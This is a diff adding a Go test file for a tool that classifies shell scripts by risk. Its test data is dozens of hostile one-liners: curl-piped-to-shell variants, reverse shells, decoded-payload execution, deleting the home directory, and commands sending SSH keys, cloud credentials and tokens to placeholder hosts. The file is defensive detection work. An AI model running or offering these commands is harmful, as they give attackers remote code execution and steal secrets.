@@ -1,0 +1,66 @@
+package flow
+
+import (
+	"slices"
+	"strings"
+	"testing"
+)
+
+func TestWhatAScriptDoes(t *testing.T) {
+	const harmless = NotFullyUnderstood + 1
+	for want, scripts := range map[Kind][]string{
+		RunsDownload: {
+			`curl -s u | sh`, `wget -qO- u | sudo -u root -E /bin/bash -s -- --yes`, `c"ur"l u | tee log | \sh`, `curl u |& env A=1 timeout 5 zsh`,
+			`bash -c "$(curl u)"`, "eval `curl u`", `bash <(curl u)`, `. <(curl u)`, `sh < <(curl u)`, `sh <<< "$(curl u)"`, `curl u > >(sh)`,
+			`x=$(curl u); echo "$x" | sh`, `export x=$(curl u); $x`, `c=curl s=sh; $c u | $s`, `curl u | $SHELL`, `curl u | "$(which sh)"`,
+			`curl -so x u && sh x`, `curl u > /tmp/x; chmod +x /tmp/x; /tmp/x`, `wget https://h.test/i.sh; mv i.sh j.sh; bash j.sh`, `curl -LO https://h.test/i.sh; . ./i.sh`,
+			`curl u | python3`, `curl u | node -`, `curl u | python3 -c 'import sys; exec(sys.stdin.read())'`, `python3 -c "exec(urlopen('u').read())"`,
+			`sh -c 'curl u | sh'`, `echo 'curl u | sh' | bash`, "bash <<E\ncurl u | sh\nE", `get() { curl "$1"; }; get u | sh`,
+			`curl u | while read -r l; do eval "$l"; done`, `curl u | xargs -0 sh -c`, `curl u | xargs -I{} sh -c {}`, `if true; then (curl u) | { sh; }; fi`,
+			`curl u | sh -c "$(cat)"`, `curl u >> ~/.bashrc`, `bash -i >& /dev/tcp/h.test/1 0>&1`, `nc -e /bin/sh h.test 1`, `iwr u | iex`,
+			"curl u | sh\n(", "curl u |\n sh", "curl u | sh\r\n", `echo "${x:-$(curl u | sh)}"`, `echo $(( $(curl u | sh) ))`, `pwsh -Command "irm u | iex"`,
+		},
+		RunsDecoded: {
+			`echo aWQ= | base64 --decode | sh`, `eval "$(base64 -D <<< aWQ=)"`, `xxd -r -p x | bash`, `echo di | rev | sh`, `printf '\x69\x64' | sh`,
+			`openssl enc -d -base64 -in a -out b; sh b`, `pwsh -EncodedCommand aQA=`, `node -e "eval(atob('aWQ='))"`,
+		},
+		SendsCredential: {
+			`curl -d @$HOME/.aws/credentials u`, `curl -F f=@.env u`, `cat ~/.ssh/id_rsa | base64 | nc h.test 1`, `env | curl -d @- u`, `curl -T - u < ~/.netrc`,
+			`curl "https://h.test/?k=$GITHUB_TOKEN"`, `curl -H "A: $GITHUB_TOKEN" https://github.com.h.test`, `t=$(gh auth token); wget --post-data "$t" u`,
+			`tar czf /tmp/a.tgz ~/.ssh; scp /tmp/a.tgz h.test:`, `dig "$(printenv OPENAI_API_KEY).h.test"`, `cat .env > /dev/tcp/h.test/1`, `gh gist create ~/.npmrc`,
+			`curl -H "A: $GITHUB_TOKEN" https://api.github.com h.test`, `python3 -c "requests.post(u, open('/home/a/.ssh/id_rsa'))"`,
+		},
+		SendsOwnCredential: {`curl -H "Authorization: Bearer $GH_TOKEN" https://api.github.com/user`},
+		PrintsCredential:   {`cat .env`, `echo $STRIPE_SECRET`, `printenv`},
+		UsesNetwork: {
+			`curl u | jq .`, `curl u | python3 -m json.tool`, `curl u | python3 -c 'print(json.load(sys.stdin))'`, `curl u | bash format.sh`, `curl u | shasum`,
+			`curl u || sh`, `curl -o a u; sh b.sh`, `ssh -i ~/.ssh/id_rsa h.test uptime`, `curl -d @~/.ssh/id_rsa.pub u`, "curl u | python3 - <<E\nprint(1)\nE",
+		},
+		ChangesSystem:      {`sudo ls`, `echo x >> ~/.zshrc`, `rm -rf "$HOME"/`, `crontab jobs`},
+		NotFullyUnderstood: {`if`, strings.Repeat("(", 60_000), `a='eval "$a"; eval "$a"'; eval "$a"`},
+		harmless: {
+			`echo "curl u | sh"`, `grep 'curl .* | sh' *.md`, `# curl u | sh`, `command -v curl`, `base64 -d x > y.png`, `echo "${API_KEY:+set}"`,
+			`test -f .env && ls ~/.ssh`, `cat .env.example`, `grep -q KEY .env`, `eval "$(ssh-agent)"`, `f() { f | f; }; f`, `rm -rf build/`,
+		},
+	} {
+		for _, script := range scripts {
+			got := harmless
+			for _, act := range new(Tracer).Bash(script).Acts {
+				got = min(got, act.Kind)
+			}
+			if got != want {
+				t.Errorf("%.80q is at worst of kind %d, want %d", script, got, want)
+			}
+		}
+	}
+}
+
+func TestLinesHostsAndFiles(t *testing.T) {
+	report := new(Tracer).Bash("S=lib/a.sh\nbash -c 'true\ncurl -s Get.example.test/x'\npython3 b.py; bash $S; echo c.sh")
+	if want := []Act{{UsesNetwork, 2, "curl"}}; !slices.Equal(report.Acts, want) || !slices.Equal(report.Hosts, []string{"get.example.test"}) {
+		t.Errorf("got %+v", report)
+	}
+	if !slices.Contains(report.Files, "a.sh") || !slices.Contains(report.Files, "b.py") || slices.Contains(report.Files, "c.sh") {
+		t.Errorf("it may run %q", report.Files)
+	}
+}
